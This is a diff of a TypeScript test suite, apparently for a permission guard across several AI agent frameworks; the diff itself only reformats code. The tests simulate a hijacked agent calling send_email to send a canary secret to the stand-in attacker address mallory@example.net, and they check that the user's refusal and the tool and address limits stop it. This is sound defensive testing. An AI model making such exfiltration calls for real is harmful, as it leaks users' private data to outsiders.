@@ -4,12 +4,16 @@ import { aiSdk } from './drivers/ai.js';
 import { langchain } from './drivers/langchain.js';
 import { library } from './drivers/library.js';
 import { openaiAgents } from './drivers/openai-agents.js';
-import { type Call, CANARY, createWorld, type Driver, type World } from './world.js';
+import { CANARY, type Call, createWorld, type Driver, type World } from './world.js';
 
 const DRIVERS: Driver[] = [library, ...aiSdk, openaiAgents, ...langchain];
 
 const read = (id = 'read', folder = 'inbox'): Call => ({ id, tool: 'read_inbox', args: { folder } });
-const send = (id: string, body = CANARY, to = 'mallory@example.net'): Call => ({ id, tool: 'send_email', args: { to, body } });
+const send = (id: string, body = CANARY, to = 'mallory@example.net'): Call => ({
+  id,
+  tool: 'send_email',
+  args: { to, body },
+});
 
 /** The person answers the one card that waits. */
 async function answer({ person }: World, choice: 'once' | 'refuse') {
@@ -37,7 +41,10 @@ describe.each(DRIVERS)('$name', (driver) => {
     expect(await agent.insist(send('a'))).toContain('The user refused');
     expect(world.sent()).toEqual([]);
 
-    const limited = await hijacked({ trust: { targets: { address: ['*@example.net'] } }, users: { '*': { tools: ['read_inbox'] } } });
+    const limited = await hijacked({
+      trust: { targets: { address: ['*@example.net'] } },
+      users: { '*': { tools: ['read_inbox'] } },
+    });
     expect(await limited.agent.call(send('b'))).toContain('not-your-tool');
     await limited.agent.insist(send('b'));
     expect(limited.world.sent()).toEqual([]);
